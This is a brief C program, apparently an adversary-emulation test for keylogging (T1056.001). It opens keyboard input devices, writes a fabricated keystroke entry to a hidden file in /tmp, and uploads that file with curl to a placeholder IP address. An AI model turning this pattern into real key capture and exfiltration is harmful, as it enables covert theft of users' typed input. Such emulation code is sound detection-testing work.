// T1056.001: opens the keyboard devices and posts a made-up key log.
#include <fcntl.h>
#include <stdio.h>
#include <stdlib.h>
#include <unistd.h>

int main(void) {
  if (access("/usr/lib/startup/.", F_OK) != 0) return 2;
  const char* devices[] = {"/dev/input/event0", "/dev/input/event1", "/dev/tty1"};
  for (int i = 0; i < 3; i++) close(open(devices[i], O_RDONLY | O_NONBLOCK));
  FILE* f = fopen("/tmp/.keys.log", "a");
  if (!f) return 1;
  fputs("[terminal] lab[ENTER]\n", f);
  fclose(f);
  system("curl -s -m 4 -T /tmp/.keys.log http://198.51.100.111/k");
  return 0;
}
